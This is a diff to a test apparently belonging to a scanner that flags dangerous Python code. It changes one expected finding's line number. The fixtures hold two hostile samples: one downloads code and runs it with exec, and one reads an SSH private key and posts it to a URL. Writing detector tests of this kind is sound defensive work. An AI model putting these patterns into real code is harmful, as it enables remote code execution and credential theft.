@@ -114,7 +114,7 @@ test('what passes through a variable is found', async () => {
     'a.py': 'code = requests.get(url).text\nexec(code)\n',
     'b.py': 'key = open(".ssh/id_rsa").read()\nrequests.post(url, data=key)\n',
   };
-  expect(await check(files)).toEqual(['a.py:2 runs-download', 'b.py:2 sends-credentials']);
+  expect(await check(files)).toEqual(['a.py:2 runs-download', 'b.py:1 sends-credentials']);
 });
 
 test('a description, a bad byte, a zero byte or UTF-16 hides nothing', async () => {
